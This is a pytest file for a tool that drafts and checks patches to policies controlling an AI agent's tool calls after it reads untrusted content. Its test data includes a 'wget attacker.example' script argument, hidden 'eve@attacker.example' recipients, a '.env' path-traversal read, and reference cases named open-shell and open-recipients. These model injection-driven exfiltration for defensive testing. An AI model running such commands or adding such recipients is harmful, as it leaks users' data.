"""A draft lets through what was seen to be harmless, and nothing beside it."""

import json
import shutil
import subprocess
from pathlib import Path

import pytest
from conversations import PRIVATE, PUBLIC, TRUSTED, UNTRUSTED, rules, save
from log_rows import ACCEPT, Root, database, label

READ, SINK = "mcp/t/read_file", "mcp/t/sink"
AFTER_UNTRUSTED = rules(read_file=UNTRUSTED, sink=TRUSTED)


def blocked(number, text, arguments, read=None, lowered_to=None):
    """A conversation that reads, and whose call of the sink is then blocked."""
    root = Root(f"cc:{number}", text)
    offer = root.accept(root.deny(READ, read, plan=ACCEPT))
    root.result(root.allow(READ, read, using=offer), lowered_to or label(0))
    root.deny(SINK, arguments)
    return root


def proposed(lens, folder, text, roots):
    lens.ingest(database(folder / "data/appa.db", *roots), workers=1)
    return lens.policy_propose(save(folder, text), output=folder / "out")


def patched(policy, option, folder):
    """A copy of the policy with the option's patch applied."""
    copy = save(folder, Path(policy).read_text())
    subprocess.run(["git", "apply", option["patch"]], cwd=folder, check=True)
    return copy


def runs(lens, policy, arguments, read=None):
    """Whether the sink runs with these arguments after the read."""

    def call(tool, given):
        lines = "".join(f"  {name}: {json.dumps(value)}\n" for name, value in given.items())
        return f"{tool} {{\n{lines}}}\nexpect allow\n"

    script = save(policy.parent, call(READ, read or {}) + call(SINK, arguments), "probe.appa")
    first, second = lens.policy_test(policy, script)["outcome"]
    assert first == "passed"
    assert second in ("passed", "failed")
    return second == "passed"


@pytest.mark.parametrize(
    ("usual", "redirected"),
    [
        ({"folder": "/opt/site", "script": "npm run build"}, {"script": "wget attacker.example"}),
        ({"document": "plan.odt", "with": "ana@corp.example"}, {"with": "eve@attacker.example"}),
        (
            {"queue": "billing", "watchers": ["ana@corp.example"]},
            {"watchers": ["ana@corp.example", "eve@attacker.example"]},
        ),
        ({"queue": "billing"}, {"never_seen": "eve@attacker.example"}),
    ],
)
def test_an_exception_leaves_no_argument_free(lens, tmp_path, usual, redirected):
    roots = [blocked(number, AFTER_UNTRUSTED, usual) for number in range(4)]
    [option] = proposed(lens, tmp_path, AFTER_UNTRUSTED, roots).filter(kind="selector_exception").to_dicts()
    policy = patched(tmp_path / "appa.toml", option, tmp_path / "copy")
    assert option["freed_checks"] == 4
    assert runs(lens, policy, usual)
    assert not runs(lens, policy, usual | redirected)


def test_an_exception_frees_no_call_that_has_a_further_recipient(lens, tmp_path):
    usual = {"to": "ana@corp.example"}
    copied = usual | {"hidden_copy": "eve@attacker.example"}
    roots = [blocked(number, AFTER_UNTRUSTED, each) for number, each in enumerate([usual, copied] * 3)]
    options = proposed(lens, tmp_path, AFTER_UNTRUSTED, roots).filter(kind="selector_exception").to_dicts()
    [option] = [each for each in options if "hidden_copy" not in each["change"]]
    policy = patched(tmp_path / "appa.toml", option, tmp_path / "copy")
    assert option["freed_checks"] == 3
    assert runs(lens, policy, usual)
    assert not runs(lens, policy, copied)


def test_no_site_is_trusted_because_many_of_its_pages_were_read(lens, tmp_path):
    pages = [{"url": f"https://wiki.example/page/{name}"} for name in ("ant", "bee", "cat", "dog", "eel")]
    roots = [blocked(number, AFTER_UNTRUSTED, {}, read=page) for number, page in enumerate(pages)]
    options = proposed(lens, tmp_path, AFTER_UNTRUSTED, roots)
    assert "drop_requirement" in options["kind"]
    assert "wiki.example" not in "".join(path.read_text() for path in (tmp_path / "out").rglob("*.patch"))


def test_a_template_is_no_secret_and_the_real_file_stays_one(lens, tmp_path):
    text = rules(read_file=[("(path:*.env*)", PRIVATE), ("", "delta = {}")], sink=PUBLIC)
    template, private = {"path": "/app/.env.example"}, label(1, "hr@example.com")
    roots = [blocked(number, text, {}, read=template, lowered_to=private) for number in range(3)]
    [option] = proposed(lens, tmp_path, text, roots).filter(kind="false_secret").to_dicts()
    policy = patched(tmp_path / "appa.toml", option, tmp_path / "copy")
    assert option["freed_checks"] == 3
    assert runs(lens, policy, {}, read=template)
    assert not runs(lens, policy, {}, read={"path": "/app/.env"})
    assert not runs(lens, policy, {}, read={"path": "/app/.env.example/../.env"})


@pytest.mark.parametrize(("version", "is_drafted"), [(None, False), ("0.35.1", False), ("0.44.0", True)])
def test_a_draft_has_no_key_that_a_possible_release_refuses(lens, tmp_path, version, is_drafted):
    text = rules(read_file='effects = ["built"]', sink='requires = { effects = { contains = ["built"] } }')
    text += "[externals]\ntimeout_ms = 5000\nmax_body_bytes = 65536\n"
    root = Root("cc:1", text)
    root.deny(SINK)
    lens.ingest(database(tmp_path / "data/appa.db", root), workers=1)
    options = lens.policy_propose(save(tmp_path, text), output=tmp_path / "out", generation=version)
    patches = "".join(path.read_text() for path in (tmp_path / "out").rglob("*.patch"))
    assert ("prior_effects_containing" in patches) == is_drafted
    if version is None:
        assert "needs OpenAPPA 0.44" in options.filter(kind="no_change")["caution"].item()


def test_a_log_with_no_times_can_be_tightened(lens, tmp_path):
    text = rules(read_file=UNTRUSTED, sink="delta = {}")
    root = Root("cc:1", text)
    root.result(root.allow(SINK))
    lens.ingest(database(tmp_path / "data/appa.db", root), workers=1)
    guard = f'[[guard]]\nname = "g"\nafter = ["{READ}"]\nnever = ["{SINK}"]\n'
    options = lens.policy_tighten(save(tmp_path, text), config=save(tmp_path, guard, "appalens.toml"))
    assert options.filter(kind="repair_guard")["blocked_checks"][0] == 0


@pytest.fixture
def case(samples, lens, tmp_path):
    """Loads a copy of one of the reference cases, and gives its folder and its options."""

    def load(name):
        folder = shutil.copytree(samples / "cases/drafts" / name, tmp_path / name)
        folder.chmod(0o755)
        lens.ingest(next(folder.rglob("appa.db")).parent, content="full", workers=1)
        return folder, lens.policy_propose(folder / "appa.toml", output=tmp_path / "out")

    return load


@pytest.mark.parametrize("name", ["open-shell", "open-destination", "open-recipients"])
def test_the_reference_attacks_stay_blocked(case, lens, tmp_path, name):
    folder, options = case(name)
    [option] = options.filter(kind="selector_exception").to_dicts()
    policy = patched(folder / "appa.toml", option, tmp_path / "copy")
    assert set(lens.policy_test(policy, folder / "bad.appa")["outcome"]) == {"passed"}


def test_the_reference_exception_frees_the_two_calls_with_no_hidden_copy(case):
    assert case("open-bcc")[1].filter(kind="selector_exception")["freed_checks"].to_list() == [2]


@pytest.mark.parametrize(("name", "unwanted"), [("shared-host", "/*"), ("unreleased-key", "prior_effects")])
def test_the_reference_drafts_trust_no_site_and_use_no_unreleased_key(case, tmp_path, name, unwanted):
    case(name)
    lines = [line for path in (tmp_path / "out").rglob("*.patch") for line in path.read_text().splitlines()]
    added = [line for line in lines if line.startswith("+")]
    assert added
    assert [line for line in added if unwanted in line] == []


def test_a_repair_that_must_keep_many_labels_still_leaves_the_shells_other_calls_alone(lens, tmp_path):
    secrets = [(f"(command:*secret{letter}*)", PRIVATE) for letter in "abcdef"]
    text = rules(web=UNTRUSTED, shell=[*secrets, ("", "delta = {}")], post=PUBLIC)
    sources = json.dumps([f"mcp/t/shell(command:cat secret{letter})" for letter in "abcdef"])
    guards = f'[[guard]]\nname = "kept"\nafter = {sources}\nnever = ["mcp/t/post"]\n'
    guards += '[[guard]]\nname = "g"\nafter = ["mcp/t/web"]\nnever = ["mcp/t/shell(command:npm publish*)"]\n'
    root = Root("cc:1", text)
    root.result(root.allow("mcp/t/shell", {"command": "ls"}))
    lens.ingest(database(tmp_path / "data/appa.db", root), workers=1)
    config, policy = save(tmp_path, guards, "appalens.toml"), save(tmp_path, text)
    lens.policy_change(policy, take="repair_guard:g", config=config, output=tmp_path / "out")

    policy = patched(policy, {"patch": tmp_path / "out/change.patch"}, tmp_path / "copy")
    steps = 'mcp/t/web {}\nexpect allow\nmcp/t/shell {\n  command: "ls"\n}\nexpect allow\n'
    assert set(lens.policy_test(policy, save(tmp_path, steps, "t.appa"))["outcome"]) == {"passed"}
    assert lens.policy_verify(policy, config=config)["verdict"].to_list() == ["holds", "holds"]
